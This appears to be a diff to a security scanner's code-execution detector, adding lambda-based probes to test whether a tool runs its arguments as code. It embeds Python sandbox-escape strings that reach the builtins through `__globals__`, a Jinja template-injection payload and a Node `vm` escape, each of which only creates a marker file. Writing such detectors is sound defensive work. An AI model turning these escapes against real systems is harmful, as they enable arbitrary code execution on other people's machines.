@@ -14,7 +14,9 @@ _PYTHON_WITH_NO_BUILTINS = (
     "[0].__init__.__globals__['__builtins__']['open'](PATH,'a').close())()"
 )
 # It uses no name but its parameter, and calls nothing by name, so lists of names let it through.
-_LAMBDA = "lambda x:x.__class__.__init__.__globals__['__builtins__']['open'](PATH,'a')"
+_LAMBDA = "lambda x:x.__class__.METHOD.__globals__['__builtins__']['open'](PATH,'a')"
+_METHODS = ("__init__", "__getattr__", "__repr__")
+"""A record's class is likely to have one of these in Python, which leads to the builtins."""
 _JINJA = "{{lipsum.__globals__.__builtins__.open(PATH,'a').close()}}"
 # An object's constructor leads out of a `vm` context.
 _NODE = (
@@ -50,10 +52,7 @@ class CodeExecution(Detector):
     def attacks(self, argument: Argument) -> Iterator[Attack]:
         commands = (each.effect.target for each in argument.arrivals if each.effect.act is Act.RAN)
         is_in_a_command = any(map(_INTERPRETER.match, commands))
-        said = argument.marked.result if argument.marked else ""
-        if re.search(r"\blambda \w+:", f"{argument.ordinary} {said}"):
-            for label, code in {"lambda": f"lambda x:{_PYTHON}", "parameter": _LAMBDA}.items():
-                yield self._attack(label, code, argument.name(label))
+        yield from self._functions(argument)
         if not (argument.is_evaluated or is_in_a_command):
             return
         forms = {"plain python": _PYTHON, "plain node": _NODE}
@@ -67,6 +66,15 @@ class CodeExecution(Detector):
     def proofs(self, attack: Attack, after: Aftermath) -> Iterator[Proof]:
         for effect in self.decoys.made(attack.proof, after.effects):
             yield Proof("ran as code, which made the gate's marker", effect)
+
+    def _functions(self, argument: Argument) -> Iterator[Attack]:
+        """For a tool that takes a `lambda`, or asks for one in the place of the marker."""
+        marked = argument.marked
+        if marked and re.search(r"\blambda \w+:", f"{argument.ordinary} {marked.result}"):
+            is_aimed = argument.try_out("lambda", "lambda x:1").ending() != marked.ending()
+            forms = {method: _LAMBDA.replace("METHOD", method) for method in _METHODS}
+            for label, code in {"plain lambda": f"lambda x:{_PYTHON}", **forms}.items():
+                yield self._attack(label, code, argument.name(label))._replace(is_aimed=is_aimed)
 
     def _attack(self, label: str, code: str, name: str, quote: str = "'") -> Attack:
         halves = self.decoys.marker_folder() + TAG, name.removeprefix(TAG)
